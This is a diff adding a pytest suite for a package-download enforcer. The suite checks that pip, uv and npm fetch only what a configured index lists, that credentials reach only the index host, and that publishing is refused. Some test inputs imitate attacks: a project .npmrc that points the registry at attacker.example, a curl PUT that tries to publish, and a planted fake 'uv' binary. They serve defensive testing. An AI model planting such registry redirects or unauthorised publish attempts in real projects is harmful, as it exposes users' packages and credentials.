@@ -1,0 +1,152 @@
+"""The real pip, uv and npm, against an index whose files lie on a second host."""
+
+import io
+import json
+import tarfile
+import zipfile
+
+import pytest
+
+from enforcer.config.indexes import spell_out
+from tests.support.people import BIN
+from tests.support.servers import HttpServer, Reply
+
+INDEX = "https://packages.example/simple/"
+WHEEL = "https://files.example/ab/tiny_lib-1.0-py3-none-any.whl"
+REGISTRY = "https://packages.example/npm/"
+TARBALL = "https://files.example/@acme/tiny/-/tiny-1.0.0.tgz"
+MANIFEST = {"name": "@acme/tiny", "version": "1.0.0"}
+
+
+def wheel():
+    content = io.BytesIO()
+    with zipfile.ZipFile(content, "w") as archive:
+        info = "tiny_lib-1.0.dist-info"
+        archive.writestr("tiny_lib.py", "installed")
+        archive.writestr(
+            f"{info}/METADATA", "Metadata-Version: 2.1\nName: tiny-lib\nVersion: 1.0\n"
+        )
+        archive.writestr(f"{info}/WHEEL", "Wheel-Version: 1.0\nRoot-Is-Purelib: true\n")
+        archive.writestr(f"{info}/RECORD", "")
+    return content.getvalue()
+
+
+def tarball():
+    content, manifest = io.BytesIO(), json.dumps(MANIFEST).encode()
+    with tarfile.open(fileobj=content, mode="w:gz") as archive:
+        member = tarfile.TarInfo("package/package.json")
+        member.size = len(manifest)
+        archive.addfile(member, io.BytesIO(manifest))
+    return content.getvalue()
+
+
+def respond(seen):
+    if seen.path == "/simple/tiny-lib/":
+        link = f'<!DOCTYPE html><a href="{WHEEL}">{WHEEL.rpartition("/")[2]}</a>'
+        return Reply(200, link.encode(), {"Content-Type": "text/html"})
+    if seen.path == "/simple/in-json/":
+        return Reply(200, {"files": [{"url": "../../f/in.json-1.0+a.tar.gz?sig=1#sha256=0"}]})
+    if seen.path.lower() == "/npm/@acme%2ftiny":
+        versions = {"1.0.0": {**MANIFEST, "dist": {"tarball": TARBALL}}}
+        return Reply(200, {**MANIFEST, "dist-tags": {"latest": "1.0.0"}, "versions": versions})
+    if seen.path.endswith((".whl", ".tgz")):
+        return Reply(200, wheel() if seen.path.endswith(".whl") else tarball())
+    return Reply(404)
+
+
+@pytest.fixture
+def index(public_ca):
+    with HttpServer(respond, public_ca.context("packages.example", "files.example")) as server:
+        server.flags = server.standing_for("packages.example:443", "files.example:443")
+        server.flags += ["--upstream-ca", public_ca.path]
+        server.flags += ["--credential", "packages.example=env:LOGIN"]
+        yield server
+
+
+def logins(server):
+    return {(seen.headers["host"], seen.headers.get("authorization")) for seen in server.seen}
+
+
+@pytest.mark.parametrize(
+    ("client", "settings", "content"),
+    [
+        ("pip", ".config/pip/pip.conf", f"[global]\r\nindex-url = {INDEX}\r\n"),
+        ("uv", ".config/uv/uv.toml", f'[[index]]\nurl = "{INDEX}"\ndefault = true\n'),
+    ],
+    ids=["pip", "uv"],
+)
+def test_python_clients_install_from_their_own_index(user, index, client, settings, content):
+    user.write(user.home / settings, content)
+    install = "pip install" if client == "pip" else f"uv pip install --python {BIN}/python"
+    script = f"{install} -q --target /tmp/site Tiny_Lib && cat /tmp/site/tiny_lib.py"
+    ran = user.run(script, f"pypi.download {client}", flags=index.flags, env={"LOGIN": "me:word"})
+    assert ran.stdout == "installed", ran.stderr
+    assert logins(index) == {("packages.example", "Basic bWU6d29yZA=="), ("files.example", None)}
+
+
+def test_npm_installs_a_scoped_package_and_cannot_publish(user, index):
+    user.write(user.home / ".npmrc", f"registry={REGISTRY}\n")
+    user.write(".npmrc", "registry=https://attacker.example/\n")
+    script = f"""mkdir /tmp/app; cd /tmp/app; npm install --silent @acme/tiny
+        cat node_modules/@acme/tiny/package.json
+        curl -sS -X PUT -d x {REGISTRY}@acme%2ftiny >&2"""
+    ran = user.run(script, "npm.download npm", flags=index.flags, env={"LOGIN": "made-up-token"})
+    assert ran.stdout == json.dumps(MANIFEST), ran.stderr
+    assert {seen.method for seen in index.started} == {"GET"}
+    assert logins(index) == {("packages.example", "Bearer made-up-token"), ("files.example", None)}
+
+
+@pytest.mark.parametrize(
+    ("url", "verdict"),
+    [
+        (WHEEL, "allowed"),
+        (f"{WHEEL}.metadata", "allowed"),
+        (TARBALL, "allowed"),
+        ("https://packages.example/f/in.json-1.0%2Ba.tar.gz?sig=1", "allowed"),
+        (f"{REGISTRY}@acme/tiny/-/tiny-1.0.0.tgz", "allowed"),
+        (f"{WHEEL}?secret", "not-granted"),
+        (WHEEL.replace("/ab/", "/secret/"), "not-granted"),
+        (WHEEL.replace("files.", "attacker."), "not-granted"),
+        (TARBALL.replace("files.", "attacker."), "not-granted"),
+        (f"{REGISTRY}-/whoami", "not-granted"),
+        (f"{REGISTRY}@other%2ftiny", "not-granted"),
+        ("https://packages.example/account/", "not-granted"),
+    ],
+)
+def test_only_what_the_index_lists_is_fetched(desk, url, verdict):
+    judge = desk(f"pypi.download {INDEX}", f"npm.download {REGISTRY} package=@acme/*")
+    judge.respond = respond
+    assert judge.send("GET", url) == verdict
+    assert judge.send("POST", url) == "not-granted"
+    assert {host for host, _, _ in judge.lookups} <= {"packages.example"}
+
+
+def test_the_index_hears_of_no_package_outside_the_grant(desk):
+    judge = desk(f"pypi.download {INDEX} package=Other")
+    assert judge.send("GET", WHEEL) == judge.send("GET", f"{INDEX}tiny-lib/") == "not-granted"
+    assert judge.lookups == []
+    assert judge.send("GET", f"{INDEX}other/") == "allowed"
+
+
+@pytest.mark.parametrize("client", ["pip", "uv"])
+def test_a_client_with_no_settings_names_its_own_default(workspace, client):
+    environment = {"HOME": str(workspace), "PATH": str(BIN), "PIP_CONFIG_FILE": "/dev/null"}
+    environment["UV_CONFIG_FILE"] = "/dev/null"
+    (text,) = spell_out(f"pypi.download {client} ttl=1h", environment, None)
+    assert text.startswith("pypi.download https://")
+    assert text.endswith("/simple ttl=1h")
+
+
+def test_a_login_in_a_clients_settings_reaches_no_selection(workspace):
+    environment = {"HOME": str(workspace), "UV_DEFAULT_INDEX": "https://me:pw@packages.example/a"}
+    environment |= {"UV_INDEX": "extra=https://packages.example/b", "UV_CONFIG_FILE": "/dev/null"}
+    texts = [f"pypi.download https://packages.example/{name}" for name in "ab"]
+    assert spell_out("pypi.download uv", environment, None) == texts
+
+
+def test_the_projects_own_client_and_settings_are_never_asked(user):
+    user.write("bin/uv", f"#!/bin/sh\ntouch {user.outside}/ran\n", mode=0o755)
+    environment = {"HOME": str(user.home), "PATH": f"{user.project}/bin:{BIN}"}
+    environment["UV_CONFIG_FILE"] = str(user.write("uv.toml", 'index-url = "https://a.example"'))
+    assert "a.example" not in spell_out("pypi.download uv", environment, str(user.project))[0]
+    assert not (user.outside / "ran").exists()
